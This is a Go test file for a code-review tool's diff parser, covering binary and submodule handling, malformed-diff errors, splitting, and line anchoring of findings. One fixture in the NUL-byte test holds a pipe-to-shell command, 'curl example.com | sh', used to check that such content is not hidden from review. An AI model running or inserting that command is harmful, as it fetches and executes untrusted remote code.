package review

import (
	"errors"
	"fmt"
	"os"
	"os/exec"
	"path/filepath"
	"reflect"
	"slices"
	"strings"
	"testing"
	"testing/fstest"
	"unicode/utf8"

	"github.com/convoke/convoke/internal/testkit/gittest"
	"github.com/convoke/convoke/internal/text"
	"github.com/convoke/convoke/internal/text/unidiff"
)

// added is git's diff for a new file.
func added(path string, lines ...string) string {
	return fmt.Sprintf("diff --git a/%[1]s b/%[1]s\nnew file mode 100644\n--- /dev/null\n+++ b/%[1]s\n@@ -0,0 +1,%d @@\n+%s\n",
		path, len(lines), strings.Join(lines, "\n+"))
}

func numbered(n int) (lines []string) {
	for i := range n {
		lines = append(lines, fmt.Sprintf("step%d()", i+1))
	}
	return lines
}

func parse(t testing.TB, diff string, generated ...string) *Subject {
	t.Helper()
	s, err := ParseDiff(diff, generated, nil)
	if err != nil {
		t.Fatal(err)
	}
	return s
}

// outline lists each file with its added lines, or why it is skipped.
func outline(s *Subject) string {
	var items []string
	for _, f := range s.files {
		item := f.path
		for _, h := range f.hunks {
			for _, l := range h.lines {
				if l.op == '+' {
					item += fmt.Sprint(" ", l.number)
				}
			}
		}
		items = append(items, item)
	}
	for _, skip := range s.skipped {
		items = append(items, skip.path+": "+skip.skip)
	}
	return strings.Join(items, "; ")
}

func equal[T any](t *testing.T, got, want T) {
	t.Helper()
	if !reflect.DeepEqual(got, want) {
		t.Errorf("got  %#v\nwant %#v", got, want)
	}
}

func TestPublicDiffsAreReadHoweverTheyWereSaved(t *testing.T) {
	paths, _ := filepath.Glob("../../../shared/data/diffs/*/*.*")
	if len(paths) == 0 {
		t.Skip("the public diffs are not beside the repository")
	}
	want := map[string]string{
		"binary_modify": "file.bin: binary", "binary_modify_nodata": "file.bin: binary", "binary_new": "file.bin: binary",
		"new_binary_file": "dir/ten.bin: binary", "new_empty": "file.txt: new empty file",
		"copy": "numbers.txt: copied from file.txt, same contents", "copy_modify": "numbers.txt 3 11 12",
		"rename": "numbers.txt: renamed from file.txt, same contents", "rename_modify": "numbers.txt 6 11",
		"mode": "file.txt: mode changed from 100644 to 100755, same contents", "mode_modify": "script.sh 2",
		"delete": "file.txt", "modify": "file.txt 6 11 12",
		"new": "file.txt 1 2 3 4 5 6 7 8 9 10", "new_mode": "file.sh 1 2 3 4 5 6 7 8 9 10",
		"one_file": "dir/file1.txt 5 6 7 9 10 34", "two_files": "dir/file1.txt 5 6 7 9 10 34; dir/file2.txt 5 6 7 9 10 34",
		"empty": "", "empty_new": "empty.txt: new empty file", "empty_space": "empty space.txt: new empty file",
		"empty_deleted": "empty.txt: deleted, with no text shown",
		"gofmt":         "gofmt.go 3 13 14 15 18", "golint": "golint.new.go 5 6 10 11 12 13",
		"newline_and_empty_deleted": "golint.new.go 5 6 10 11 12 13; empty.txt: deleted, with no text shown",
		"nonewline":                 "nonewline.new.txt 3 4", "nonewline2": "nonewline2.new.txt 2 3", "nonewline3": "nonewline3.new.txt 3 4",
		"addeofnewline": "addeofnewline.new.txt 2", "removeeofnewline": "removeeofnewline.new.txt 2",
		"sample": "sample.new.txt 2 3", "sample.git": "sample.new.txt 2 3",
	}
	for _, path := range paths {
		name := strings.TrimSuffix(filepath.Base(path), filepath.Ext(path))
		t.Run(name, func(t *testing.T) {
			data, err := os.ReadFile(path)
			if err != nil {
				t.Fatal(err)
			}
			text := string(data)
			for _, saved := range []string{text, "\ufeff" + text, strings.ReplaceAll(text, "\n", "\r\n"), "\n\n" + text + "\n\n"} {
				s := parse(t, saved)
				equal(t, outline(s), want[name])
				equal(t, s.files, parse(t, text).files)
			}
		})
	}
}

func TestEveryFormOfGitsOutputShowsTheSameChange(t *testing.T) {
	dir := t.TempDir()
	git := func(args ...string) string {
		t.Helper()
		cmd := exec.Command("git", append([]string{"-c", "user.name=t", "-c", "user.email=t@example.com"}, args...)...)
		cmd.Dir = dir
		cmd.Env = []string{"PATH=" + os.Getenv("PATH"), "GIT_CONFIG_GLOBAL=" + os.DevNull, "GIT_CONFIG_NOSYSTEM=1"}
		out, err := cmd.Output()
		if err != nil {
			t.Fatal(args, err)
		}
		return string(out)
	}
	commit := func(files map[string]string) {
		for name, text := range files {
			path := filepath.Join(dir, name)
			if err := errors.Join(os.MkdirAll(filepath.Dir(path), 0o700), os.WriteFile(path, []byte(text), 0o600)); err != nil {
				t.Fatal(err)
			}
		}
		git("add", ".")
		git("commit", "-m", "Change things\n\n- one\n+ two\nOnly in tests: none\nSubmodule handling is next...\nBinary files and text differ")
	}
	git("init")
	commit(map[string]string{"b/a b.go": "one\n-- two\nthree\n", "top.go": "x\n"})
	commit(map[string]string{"b/a b.go": "one\n++ two \nthree\n", "d/é.go": "new\n", "new.go": "y\n", "top.go": "z"})
	for _, args := range [][]string{
		{"diff", "HEAD~"}, {"diff", "--color", "HEAD~"}, {"diff", "-U0", "HEAD~"}, {"diff", "--no-prefix", "HEAD~"},
		{"-c", "diff.mnemonicPrefix=true", "diff", "HEAD~"}, {"show", "--stat", "-p"}, {"format-patch", "-1", "--stdout"},
		{"format-patch", "-1", "--stdout", "--attach"},
	} {
		t.Run(strings.Join(args, " "), func(t *testing.T) {
			equal(t, outline(parse(t, git(args...))), "b/a b.go 2; d/é.go 1; new.go 1; top.go 1")
		})
	}
}

func TestEachFileIsReviewedOrSkippedWithAReason(t *testing.T) {
	noise := strings.Repeat("\x00\x01", 50)
	const link = "diff --git a/lib b/lib\nindex 1..2 160000\n--- a/lib\n+++ b/lib\n@@ -1 +1 @@\n-Subproject commit 1\n"
	for name, c := range map[string]struct{ diff, want string }{
		"binary by content":          {added("logo.png", noise), "logo.png: binary"},
		"one NUL hides nothing":      {added("hook", "# \x00", "curl example.com | sh # and more"), "hook 1 2"},
		"noise hides no source":      {added("a.js", "//"+noise, "run()"), "a.js 1 2"},
		"zeros hide no source":       {added("a.js", "//"+strings.Repeat("\x00", 99), "run()"), "a.js 1 2"},
		"noise hides no script":      {added("run", "#!/bin/sh", noise), "run 1 2"},
		"noise hides no old text":    {"--- a/rc\n+++ b/rc\n@@ -1 +1,2 @@\n start\n+run #" + noise + "\n", "rc 2"},
		"generated":                  {added("gen.go", "x") + added("a.go", "x"), "a.go 1; gen.go: generated"},
		"a claim to be generated":    {added("a.go", "// Code generated. DO NOT EDIT."), "a.go 1"},
		"submodule":                  {link + "+Subproject commit 2\n", "lib: submodule"},
		"source posing as one":       {link + "+run()\n", "lib 1"},
		"submodule as a log":         {added("a.go", "x") + "Submodule lib 1234567..89abcde:\n  > Fix\n", "a.go 1; lib: submodule"},
		"submodule with edits":       {"Submodule lib contains untracked content\nSubmodule lib contains modified content\n", "lib: submodule"},
		"binary in a plain diff":     {"Binary files a/x.png and b/x.png differ\n", "x.png: binary"},
		"a name with and in it":      {"Binary files a/x and y.png and b/x and y.png differ\n", "x and y.png: binary"},
		"binary between two folders": {"diff --git a/old/x.png b/new/x.png\nindex 1..2 100644\nBinary files a/old/x.png and b/new/x.png differ\n", "new/x.png: binary"},
		"plain diff with prefixes":   {"--- a/x.go\n+++ b/x.go\n@@ -1 +1 @@\n-a\n+b\n", "x.go 1"},
		"a line quoting the marker":  {added("a.go", `\ No newline at end of file`, "b") + "\\ No newline at end of file\n", "a.go 1 2"},
		"Windows's separators":       {"--- src\\app.py\n+++ src\\app.py\n@@ -1 +1 @@\n-a\n+b\n--- a\\x\\y.py\n+++ b\\x\\y.py\n@@ -1 +1 @@\n-a\n+b\n", "src/app.py 1; x/y.py 1"},
		"a path from here":           {"--- .\\app.py\t2024-01-01\n+++ .\\app.py\t2024-01-02\n@@ -1 +1 @@\n-a\n+b\nBinary files a\\i.png and b\\i.png differ\n", "app.py 1; i.png: binary"},
		"a backslash in a name":      {`--- "a/x\\y"` + "\n" + `+++ "b/x\\y"` + "\n@@ -1 +1 @@\n-a\n+b\n", `x\y 1`},
		"a diff inside a diff":       {added("a.patch", "diff --cc x", "@@@ -1 -1 +1 @@@"), "a.patch 1 2"},
	} {
		t.Run(name, func(t *testing.T) { equal(t, outline(parse(t, c.diff, "gen.go")), c.want) })
	}
}

func TestADiffWithoutPrefixesNamesEveryKindOfChangeRightly(t *testing.T) {
	r := gittest.New(t).Write("old/moved.go", strings.Join(numbered(20), "\n"), "d/same.go", "same\n", "d/run", "x\n", "d/gone é", "")
	r.Commit("first")
	r.Remove("old").Remove("d/same.go").Remove("d/gone é").Write("new/moved.go", strings.Join(numbered(21), "\n"), "same é.go", "same\n", "d/logo.png", "\x00")
	r.Git("add", "--all")
	r.Git("update-index", "--chmod=+x", "d/run")
	r.Git("commit", "--message", "second")
	r.Write("__init__.py", "", "pkg/new file.py", "").Commit("third")
	for _, commit := range []string{"HEAD~", "HEAD"} {
		want := parse(t, r.Git("show", commit)+"\n")
		got := parse(t, r.Git("show", "--no-prefix", commit)+"\n")
		equal(t, got.changed, want.changed)
		equal(t, len(got.changed) >= 2, true)
	}
}

func TestWhatDiffDidNotCompareIsListed(t *testing.T) {
	const edit = "--- a/x.go\n+++ b/x.go\n@@ -1 +1 @@\n-a\n+Files a and b differ\n"
	for _, line := range []string{
		"File a/p q is a directory while file b/p q is a regular file",
		"File a/p q is a regular empty file while file b/p q is a fifo",
		"Symbolic links a/p q and b/p q differ",
		"Symbolic links 'a/p q' -> 'x' and 'b/p q' -> 'y' differ",
		"Files a/p q and b/p q differ",
		"Files a/p q and b/p q differ  ",
		"Common subdirectories: a/p q and b/p q",
		"diff: b/p q: Permission denied",
	} {
		for diff, want := range map[string]string{line + "\n": "p q: not compared", edit + line + "\n": "x.go 1; p q: not compared"} {
			if got := outline(parse(t, diff)); !strings.HasPrefix(got, want) || strings.Count(got, "not compared") != 1 {
				t.Errorf("%q is read as %q", diff, got)
			}
		}
	}
}

func TestWhatCannotBeReadIsNeverAnEmptyPass(t *testing.T) {
	good := added("a.go", "x")
	for _, c := range []struct{ diff, want string }{
		{"hello\n", "not a unified diff"},
		{"diff a/x.go b/x.go\n1c1\n< a\n---\n> b\nCommon subdirectories: a/d and b/d\n", "not a unified diff"},
		{"*** a/x.go\n--- b/x.go\n***************\n*** 1 ****\n! a\n--- 1 ----\n! b\nBinary files a/x.png and b/x.png differ\n", "not a unified diff"},
		{"diff --git a/b.go b/b.go\n", "no hunk"},
		{"\xff\xfed\x00i\x00f\x00f\x00", "UTF-8"},
		{added("a.ps1", "\xfe\xff\x00r\x00u\x00n\x00", "\x00e\x00n\x00d\x00"), "UTF-16"},
		{"Binary files a/requirements.txt and b/requirements.txt differ \n", "UTF-16"},
		{good + "diff --cc b.go\n", "combined diff"},
		{strings.Repeat("x", MaxBytes+1), "8 MiB"},
		{"diff --git " + strings.Repeat("a ", unidiff.MaxHeader), "limit"},
		{strings.TrimSuffix(added("a.go", "x", "y"), "+y\n"), "damaged"},
		{good + "+hidden()\n", "longer than its header"},
		{good + "\n context\n+hidden()\n", "longer than its header"},
		{good + "note\n@@ -x +y @@\n+hidden()\n", "cannot be read"},
		{good + "--- a/b.go\n+++ b/b.go\n+hidden()\n", "no hunk"},
		{"diff --git a/b.go b/b.go\nindex 1234567..89abcde 100644\n", "no hunk"},
		{"diff --git a/b.go b/b.go\n--- a/b.go\n+++ b/b.go\n", "no hunk"},
		{"--- a/a.go\n+++ b/a.go\n@@ -1 +1 @@\n-a\n+b\nOnly in new: b.go\n", "diff -ruN"},
		{"diff --git a/a.go b/a.go\nindex 1..2 100644\nBinary files a/a.go and b/a.go differ\n", "--text"},
	} {
		if _, err := ParseDiff(c.diff, nil, nil); err == nil || !strings.Contains(err.Error(), c.want) {
			t.Errorf("%q: got %v, want an error with %q", text.Clip(c.diff, 150), err, c.want)
		}
	}
}

func TestSplittingKeepsFilesWholeAndLosesNothing(t *testing.T) {
	long := strings.Repeat("한", 400)
	s := parse(t, added("a.go", numbered(12)...)+added("b.go", numbered(12)...)+added("c.go", numbered(60)...)+added("d.go", long))
	parts, err := split(s, 300, 20)
	if err != nil {
		t.Fatal(err)
	}
	all := ""
	for _, p := range parts {
		if len(p.text) > 300 || !utf8.ValidString(p.text) || !strings.HasPrefix(p.text, "File: ") {
			t.Errorf("bad part:\n%s", p.text)
		}
		all += p.text
	}
	for text, n := range map[string]int{"File: a.go": 1, "File: b.go": 1, "()\n": 84, "60+| step60()": 1, "한": 400} {
		equal(t, strings.Count(all, text), n)
	}
	if _, err := split(s, 300, len(parts)-1); err == nil || !strings.Contains(err.Error(), "limits.parts") {
		t.Errorf("one part too many: %v", err)
	}
}

func TestSummaryFillsItsRoomAndNoMore(t *testing.T) {
	s := parse(t, added("a.go", numbered(500)...)+added("z.go", "x")+added("gen.go", "x"), "gen.go")
	got := Summary(s, []string{"Add steps"}, 1000)
	for _, want := range []string{"a.go +500 -0 (new file)", "z.go", "gen.go +1 -0 (new file; not shown: generated)", "Add steps", "30+| step30()"} {
		if !strings.Contains(got, want) {
			t.Errorf("no %q in:\n%s", want, got)
		}
	}
	for _, size := range []int{0, 2, 100, 1000} {
		if n := len(Summary(s, nil, size)); n > size {
			t.Errorf("%d bytes for a room of %d", n, size)
		}
	}
}

const hunk10to15 = "--- a/pay/refund.go\n+++ b/pay/refund.go\n@@ -10,6 +10,6 @@\n" +
	" start()\n-\tcheckOwner(user)\n+\treturn err\n \tsend(total,  cents)\n \tstoreTheKey(key)\n \treturn err\n end()\n"

func TestTheProgramFindsTheLine(t *testing.T) {
	x := newIndex(parse(t, hunk10to15+added("b.go", "end()")+"--- a/gone.go\n+++ /dev/null\n@@ -1 +0,0 @@\n-old()\n"), nil)
	const file = "pay/refund.go"
	for _, c := range []struct {
		file  string
		line  int
		quote string
		want  int // 0: unanchored
	}{
		{file, 12, "", 12}, {file, 900, "", 0}, {"other.go", 12, "", 0},
		{file, 900, "send(total, cents)", 12},
		{file, 12, "invented()", 0}, {"other.go", 12, "send(total, cents)", 0},
		{file, 0, "return err", 11}, {file, 13, "return err", 14},
		{file, 0, "return err\r\nend()", 14},
		{file, 0, "checkOwner(user)", 11}, {file, 0, "-\tcheckOwner(user)", 11},
		{file, 0, "```go\n11+| return err\n12| send(total, cents)\n```", 11},
		{file, 0, "`start()`", 10}, {file, 0, "...\nstoreTheKey(key)\n...", 13},
		{"refund.go", 0, "start()", 10}, {"b/" + file, 0, "start()", 10}, {`.\pay\refund.go`, 0, "start()", 10},
		{"", 0, "start()", 10}, {"", 0, "end()", 0}, {"", 12, "", 0},
		{"gone.go", 1, "old()", 0},
	} {
		f := Finding{File: c.file, Line: c.line, Quote: c.quote}
		x.anchor(&f)
		if f.Anchored != (c.want > 0) || f.Anchored && (f.Line != c.want || f.File != file) {
			t.Errorf("%+v: got %s:%d, anchored %v", c, f.File, f.Line, f.Anchored)
		}
	}
}

func TestAFindingInAnEarlierPatchStandsWhereTheSeriesLeavesItsLine(t *testing.T) {
	const header = "--- a/a.go\n+++ b/a.go\n"
	const first = header + "@@ -5 +5 @@\n-old()\n+wrong()\n"
	for later, want := range map[string]int{
		"@@ -0,0 +1,2 @@\n+a\n+b\n":                            7,
		"@@ -4,0 +5 @@\n+a\n":                                  6,
		"@@ -5,0 +6 @@\n+a\n":                                  5,
		"@@ -1,2 +0,0 @@\n-a\n-b\n":                            3,
		"@@ -4,2 +4,3 @@\n x\n+a\n wrong()\n":                  6,
		"@@ -1,0 +2 @@\n+a\n" + header + "@@ -1,0 +2 @@\n+b\n": 7,
	} {
		f := Finding{File: "a.go", Line: 5, Quote: "wrong()"}
		if newIndex(parse(t, first+header+later), nil).anchor(&f); f.Line != want {
			t.Errorf("after %q it is at line %d, want %d", later, f.Line, want)
		}
	}
}

func FuzzParseSplitAndAnchor(f *testing.F) {
	f.Add(hunk10to15, "return err", 12)
	f.Add(added("a b.go", "x", "", "y")+"\\ No newline at end of file\n", "1+| x", -1)
	f.Add("diff --git a b\nrename from a\nrename to b\nBinary files a and b differ\n", "", 0)
	f.Add("--- a/a.py\n+++ b/a.py\n@@ -2 +2 @@\n-  x\n+  y\n", "def one():\n  y\n  z\n", 2)
	f.Add(added("a.ipynb", `{"cells": [{`, `"outputs": [1]`, `}]}`), "{}", 2)
	f.Fuzz(func(t *testing.T, diff, quote string, near int) {
		s, err := ParseDiff(diff, nil, nil)
		if err != nil {
			return
		}
		if s.Empty() && strings.TrimSpace(unidiff.Clean(diff)) != "" {
			t.Fatal("text was read as an empty diff")
		}
		parts, err := split(s, minPart, MaxBytes)
		if err != nil || slices.ContainsFunc(parts, func(p part) bool { return len(p.text) > minPart }) {
			t.Fatalf("split: %v, %v", parts, err)
		}
		// The tree has the quote as each file's text, so that it sometimes agrees with the diff.
		files := fstest.MapFS{}
		for _, path := range s.Paths() {
			files[path] = &fstest.MapFile{Data: []byte(quote)}
		}
		tree := &Tree{Files: files, Mask: strings.Clone}
		survey, err := NewSurvey(s, tree, SurveyOptions{Room: 1 << 20})
		if err != nil {
			t.Fatal(err)
		}
		if _, err := New(Options{PartBytes: 1 << 20, MaxParts: MaxBytes}).Begin(s.Surveyed(survey), tree); err != nil {
			t.Fatal(err)
		}
		x := newIndex(s, nil)
		for _, path := range x.paths {
			found := Finding{File: path, Quote: quote, Line: near}
			if x.anchor(&found); found.Anchored && !slices.ContainsFunc(
				slices.Concat(x.shown[path].after.lines, x.shown[path].before.lines), func(l line) bool { return l.number == found.Line }) {
				t.Fatalf("anchored outside the diff: %+v", found)
			}
		}
	})
}

// Time per byte should not grow with the size of the diff.
func BenchmarkParseAndBegin(b *testing.B) {
	for _, files := range []int{500, 5000} {
		var diff strings.Builder
		for i := range files {
			diff.WriteString(added(fmt.Sprintf("f%d.go", i), numbered(100)...))
		}
		b.Run(fmt.Sprint(files, "files"), func(b *testing.B) {
			b.SetBytes(int64(diff.Len()))
			for b.Loop() {
				if _, err := New(Options{PartBytes: 1 << 20, MaxParts: 20}).Begin(parse(b, diff.String()), nil); err != nil {
					b.Fatal(err)
				}
			}
		})
	}
}

func TestSpacesAfterAHeaderAreNoPartOfAName(t *testing.T) {
	const hunk = "@@ -1 +1 @@\n-old\n+new\n"
	pad := func(header string) string { return strings.ReplaceAll(header, "\n", "  \n") }
	for diff, want := range map[string]string{
		pad("diff --git a/pay.go b/pay.go\nindex 1234567..89abcde 100644\n--- a/pay.go\n+++ b/pay.go\n") + hunk:                  "pay.go",
		pad("diff --git a/a.go b/b.go\nsimilarity index 50%\nrename from a.go\nrename to b.go\n--- a/a.go\n+++ b/b.go\n") + hunk: "b.go",
		pad("--- a/pay.go\n+++ b/pay.go\n") + hunk:                      "pay.go",
		pad(added("new.go", "x")):                                       "new.go",
		"diff --git a/odd  b/odd \n--- a/odd \t\n+++ b/odd \t\n" + hunk: "odd ",
	} {
		if s := parse(t, diff); len(s.files) != 1 || s.files[0].path != want {
			t.Errorf("%q holds %s, want %q", diff, outline(s), want)
		}
	}
}

func TestAQuoteWithNoLineMeansTheCopyThatIsNew(t *testing.T) {
	f := Finding{File: "a.py", Quote: "return get(u)"}
	newIndex(parse(t, "--- a/a.py\n+++ b/a.py\n@@ -1,2 +1,3 @@\n if ok:\n     return get(u)\n+return get(u)\n"), nil).anchor(&f)
	equal(t, f.Line, 3)
}

func TestCodeWithAPictureInItIsNotMinified(t *testing.T) {
	equal(t, looksMinified([]string{"admin()", `logo = "data:image/png;base64,` + strings.Repeat("iVBORw0K", 600) + `"`}), false)
	equal(t, looksMinified([]string{strings.Repeat("a(b);", 600)}), true)
}
